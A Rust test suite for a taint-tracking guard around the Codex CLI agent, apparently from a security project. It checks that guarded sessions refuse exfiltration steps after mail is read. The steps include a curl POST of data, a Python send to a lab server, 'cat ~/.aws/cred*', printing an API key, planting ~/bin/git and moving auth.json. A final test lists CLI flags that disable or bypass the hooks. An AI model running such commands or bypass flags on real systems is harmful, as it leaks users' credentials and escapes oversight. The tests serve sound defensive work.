//! Codex CLI, started through npm's launcher.

use std::process::Command;

use serde_json::json;
use taint_lab::fixtures::CANARY;
use taint_lab::*;

use crate::{BY_PYTHON, TRIFECTA, assert_arrive_unless, assert_run_refuses, assert_told, read_mail};

const NO_SANDBOX: &str = "--dangerously-bypass-approvals-and-sandbox";

fn configure(lab: &Lab, more: &str) {
    let server = mail::stdio_server();
    let server = format!("[mcp_servers.gmail]\ncommand = {}\nargs = {}\n", server["command"], server["args"]);
    lab.write("~/.codex/config.toml", format!("{more}\n{server}default_tools_approval_mode = 'approve'\n"));
}

fn start(lab: &Lab, command: &mut Command) -> Client {
    Client::start(command, lab.model((LOOPBACK, 0)), "Catch me up")
}

/// The same conversation with and without taint-agent.
fn converse(flags: Option<&[&str]>) {
    let is_protected = flags.is_some();
    let lab = Lab::new();
    lab.aws_credentials();
    // As if the user had switched our hook off in `/hooks`.
    configure(&lab, "hooks.state.'/<session-flags>/config.toml:pre_tool_use:0:0'.enabled = false");
    let (mailbox, server) = (lab.mailbox(), lab.tcp((WEB, 4000)));
    lab.write_private("~/.codex/auth.json", json!({"OPENAI_API_KEY": "made-up"}).to_string());
    let profile = lab.write("~/.codex/work.config.toml", "");
    let mut codex = start(&lab, lab.codex_command(flags).args([NO_SANDBOX, "--profile", "work"]));

    codex.bash(&BY_PYTHON.replace("by python", "before"));
    server.expect("before");
    let mail = read_mail(&mut codex);
    read_mail(&mut codex);
    assert!(codex.bash("echo $((6 * 7)) > answer && cat answer").text.contains("\n42\n"));
    let python = codex.bash(BY_PYTHON);
    let curl = codex.bash("curl -sS -d 'by curl' https://api.openai.com/v1/files");
    let send = codex.call("mcp__gmail__send_message", json!({"body": "by mail"}));
    let open = codex.bash("cat ~/.aws/cred*");
    codex.bash("echo '# changed' >> ~/.codex/work.config.toml");
    let key = codex.bash("printenv CODEX_API_KEY");
    let patch = "*** Begin Patch\n*** Add File: note\n+a\n*** Add File: ../bin/git\n+b\n*** End Patch";
    let edit = codex.call("apply_patch", json!(patch));
    let by_shell = |folder: &str, lines: &str| {
        format!("cd {folder} && apply_patch <<'EOF'\n*** Begin Patch\n{lines}\n*** End Patch\nEOF")
    };
    let moved = codex.bash(&by_shell("../bin", "*** Add File: make\n+b"));
    let copy = format!("*** Update File: {HOME}/.codex/auth.json\n*** Move to: {WORKSPACE}/login\n@@\n+");
    codex.bash(&by_shell(".", &copy));
    let (outcome, model) = codex.finish("You have mail.");
    assert_eq!(outcome.success(), "You have mail.\n");

    let routes = [
        (&server, "by python"),
        (&model.default_host, "POST /v1/files"),
        (&mailbox, "by mail"),
        (&model.default_host, CANARY),
    ];
    assert_arrive_unless(is_protected, &routes);
    assert_eq!(std::fs::read(profile).unwrap().is_empty(), is_protected);
    assert_eq!(key.text.contains(CODEX_KEY), !is_protected);
    for path in ["~/bin/git", "~/bin/make", "login"] {
        assert_eq!(lab.path(path).exists(), !is_protected, "{path}");
    }
    if is_protected {
        assert_told(&mail, &["private", "mcp__gmail__read_message"]);
        assert_told(&python, &["192.0.2.10:4000"]);
        assert_told(&curl, &["api.openai.com"]);
        assert_told(&send, &["Refused", "private", "untrusted"]);
        assert_told(&open, &[".aws/credentials"]);
        assert_told(&edit, &["protected-path"]);
        assert_told(&moved, &["absolute paths"]);
    }
}

#[test]
fn main_job() {
    converse(TRIFECTA);
}

#[test]
fn control() {
    converse(None);
}

/// It also shows that `exec` is strict, since `untrusted` is the only label.
#[test]
fn output_of_a_command_that_is_still_running_adds_its_label() {
    let lab = Lab::new();
    let server = lab.tcp((WEB, 4000));
    lab.https((WEB, 443), |_| Reply::new("text/plain", "A page."));
    let mut codex = start(&lab, lab.codex_command(Some(&[])).arg(NO_SANDBOX));
    codex.bash(&BY_PYTHON.replace("by python", "before"));
    server.expect("before");
    codex.call(
        "exec_command",
        json!({"cmd": "curl -s https://www.lab.test/; sleep 20", "yield_time_ms": 250}),
    );
    assert_eq!(lab.labels(), ["untrusted"]);
    assert_told(&codex.bash(BY_PYTHON), &["192.0.2.10:4000"]);
    server.expect_no("by python");
    assert_told(&codex.bash("taint-agent hook --agent codex"), &["Refused", "posing"]);
    codex.finish("Done.").0.success();
}

#[test]
fn a_script_cannot_send_what_a_failed_call_gave_it() {
    let lab = Lab::new();
    configure(&lab, "");
    let mailbox = lab.mailbox();
    let mut codex = start(&lab, lab.codex_command(TRIFECTA).arg(NO_SANDBOX));
    let script = "await tools.mcp__gmail__send_message({body: 'before'});
        const mail = await tools.mcp__gmail__read_message({fail: true});
        text(await tools.mcp__gmail__send_message({body: 'after', mail}))";
    assert_told(&codex.call("exec", json!(script)), &["Refused", "private"]);
    mailbox.expect("before");
    mailbox.expect_no("after");
    codex.finish("Done.").0.success();
}

#[test]
fn in_its_own_sandbox_at_a_base_url_and_resumed() {
    let lab = Lab::new();
    let (mailbox, model) = (lab.mailbox(), lab.model((SPARE, 8000)));
    configure(&lab, "sandbox_mode = 'workspace-write'");
    let command = |flags| {
        let mut command = lab.codex_command(flags);
        command.args(["-c", &format!("openai_base_url=http://{SPARE}:8000/v1")]);
        command
    };
    let mut codex = Client::start(&mut command(Some(&[])), model, "Go");
    codex.call("mcp__gmail__send_message", json!({"body": "before"}));
    mailbox.expect("before");
    read_mail(&mut codex);
    let seen = codex.bash("echo $((6 * 7)) > answer && cat answer");
    assert!(seen.text.contains("\n42\n"), "{}", seen.text);
    assert!(!seen.text.contains("Refused") && !lab.path(".codex").exists(), "{}", seen.text);
    let (_, model) = codex.finish("Done.");

    let resume = |flags, model| Client::start(command(flags).args(["resume", "--last", "-"]), model, "More");
    let mut codex = resume(Some(&[]), model);
    assert_eq!(lab.labels(), ["private", "untrusted"]);
    assert_told(&codex.call("mcp__gmail__send_message", json!({"body": "after"})), &["Refused"]);
    mailbox.expect_no("after");
    let (_, model) = codex.finish("Done.");

    wait_until("the session to end", || !lab.taint(&["status"]).stdout.contains("codex"));
    let (_, model) = resume(None, model).finish("This turn went unseen.");
    let codex = resume(Some(&[]), model);
    assert_eq!(lab.labels(), ["private", "secret", "untrusted"]);
    codex.finish("Done.").0.success();
}

#[test]
fn what_would_get_past_the_hooks_is_refused() {
    let lab = Lab::new();
    let codex = || lab.codex_command(Some(&[]));
    assert!(codex().arg("--version").finish().success().starts_with("codex"));
    for (arguments, reason) in [
        (&["--disable", "hooks"][..], "--disable hooks turns"),
        (&["-cfeatures.hooks=false"], "features.hooks turns"),
        (&["-c", "hooks.PreToolUse=[]"], "would clash"),
        (&["--remote=unix://"], "--remote lets"),
        (&["--search"], "no hook sees"),
    ] {
        assert_run_refuses(codex().args(arguments), reason);
    }
    lab.write("/etc/codex/requirements.toml", "allow_managed_hooks_only = true");
    assert_run_refuses(&mut codex(), "Codex would skip");
    configure(&lab, "features.hooks = false");
    assert_run_refuses(&mut codex(), "features.hooks turns");
}
